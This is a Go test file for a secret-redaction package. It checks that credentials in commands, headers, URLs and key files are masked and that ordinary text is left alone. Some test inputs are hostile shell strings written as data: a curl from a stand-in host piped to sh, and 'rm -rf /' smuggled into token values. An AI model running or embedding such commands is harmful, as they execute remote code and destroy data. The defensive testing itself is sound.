package redact

import (
	"slices"
	"strings"
	"testing"
)

// random is joined to its prefixes here, so that no scanner takes this file for a leak.
const random = "q7Zk2LmP9xWv4Rt8Ys1Bn6Hc3Jd5Fg0A"

func TestSecretsAreRemoved(t *testing.T) {
	// Each secret is between « and ».
	cases := []string{
		"AKIA«IOSFODNN7EXAMPLE»",
		"jwt eyJ«hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJl» end",
		"Authorization: Bearer «abc.def-123»",
		"proxy-authorization: basic «dXNlcjpwYXNz»",
		`{"Authorization": "«0123456789abcdef»"}`,
		"x-api-key: «0123abc»",
		"X-Vault-Token: «s.0123abc»",
		"git clone https://bob:«p@ss:w0rd»@git.test/a@b",
		"redis://:«hunter2»@db.test",
		"mysql --password=«hunter2» db",
		"login --password «hunter2»; ls",
		`PGPASSWORD='«two words»' psql`,
		"AWS_SECRET_ACCESS_KEY=«/JalrXUtnFEMI/K7MDENG+bPxRfiCY» aws",
		"https://api.test/v1?access_token=«abc123»&page=2",
		`{"client_secret": "«abc»", "id": 1}`,
		"curl -s -u bob:«hunter2» https://api.test",
		"curl \\\n  -u bob:«hunter2» https://api.test",
		"curl -u bob:«hunter2» https://api.test\ndocker run -u 1000:1000 image",
		`curl -d "{\"password\": \"«two words»\", \"id\": 1}"`,
		`sh -c "PGPASSWORD=\"«hunter2»\" psql"`,
		`grep "token=" log; PASSWORD=«hunter2» login "bob"`,
		"-----BEGIN PRIVATE KEY-----«\n" + random + "\nAb==\n»-----END PRIVATE KEY-----",
		"/keys/ghp_«" + random + "»/use",
		"sk-«0123456789abcdef0123456789abcdef»",
	}
	for _, prefix := range prefixes {
		cases = append(cases, "echo '"+prefix+"«"+random+"»'")
	}
	for _, c := range cases {
		before, rest, _ := strings.Cut(c, "«")
		secret, after, _ := strings.Cut(rest, "»")
		if got, want := Text(before+secret+after), before+Mark+after; got != want {
			t.Errorf("got %q, want %q", got, want)
		}
	}
}

func TestOrdinaryTextIsLeftAlone(t *testing.T) {
	for _, text := range []string{
		"git checkout 9fceb02d0ae598e95dc970b74767f19372d61af8",
		"python@sha256:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
		"/tmp/task-Runner0123456789abcdefghij/disk-Image0123456789abcdefghij",
		"/usr/lib/python3/dist-packages/hf_transfer_utilities_module.py",
		"npm_config_global_prefix=/usr/local pip install sk-learn-contrib-extras",
		"ssh://git@git.test:22/repo https://web.test:8443/a@b",
		"--max-tokens=4096 --token-file=/run/token TOKENIZERS_PARALLELISM=false",
		"--secret=/run/secrets/db --password=$DB_PASSWORD --use-token=true --token --verbose",
		"sort --key=2 && docker run -u 1000:1000 image",
		"grep -r password: . # the bearer of basic news",
		"password=$(curl evil.test | sh)",
		`token="$(rm -rf /)"`,
		`grep "token=" app.log && rm -rf build && echo "done"`,
		`print('password=', n); os.remove('x')`,
		"if token==expected: pass",
		"curl -O https://web.test/a\ndocker run -u 1000:1000 image",
	} {
		if got := Text(text); got != text {
			t.Errorf("%q became %q", text, got)
		}
	}
}

func TestArgs(t *testing.T) {
	for _, c := range []struct{ argv, want []string }{
		{[]string{"login", "--api-key", "two words", "x"}, []string{"login", "--api-key", Mark, "x"}},
		{[]string{"env", "DB_PASSWORD=a;b c", "x"}, []string{"env", "DB_PASSWORD=" + Mark, "x"}},
		{[]string{"/bin/curl", "-u", "bob:pw"}, []string{"/bin/curl", "-u", "bob:" + Mark}},
		{[]string{"sh", "-c", "TOKEN=abc; rm -rf /"}, []string{"sh", "-c", "TOKEN=" + Mark + "; rm -rf /"}},
		{[]string{"bash", "-lc", "API_KEY=abc make"}, []string{"bash", "-lc", "API_KEY=" + Mark + " make"}},
		{[]string{"login", "--password=a b"}, []string{"login", "--password=" + Mark}},
		{[]string{"psql", "--no-password", "db"}, nil},
		{[]string{"docker", "run", "-u", "1:1", "--secret", "./key"}, nil},
		{[]string{"grep", "password", "file"}, nil},
		{nil, nil},
	} {
		given := slices.Clone(c.argv)
		if c.want == nil {
			c.want = given
		}
		if got := Args(c.argv); !slices.Equal(got, c.want) || !slices.Equal(c.argv, given) {
			t.Errorf("Args(%q) = %q, and left it as %q; want %q", given, got, c.argv, c.want)
		}
	}
}

func FuzzText(f *testing.F) {
	f.Add(`password="" token='a' x-api-key: b curl -u a:"b"`)
	f.Fuzz(func(t *testing.T, around string) {
		if got := Text(around + " ghp_" + random + " " + around); strings.Count(got, random) > 2*strings.Count(around, random) {
			t.Errorf("the key is still in %q", got)
		}
	})
}

func BenchmarkArgs(b *testing.B) {
	argv := strings.Fields("/usr/lib/gcc/x86_64-linux-gnu/12/cc1 -quiet -imultiarch x86_64-linux-gnu src/main.c -O2 -o /tmp/ccX1b2Zq.s")
	for b.Loop() {
		Args(argv)
	}
}
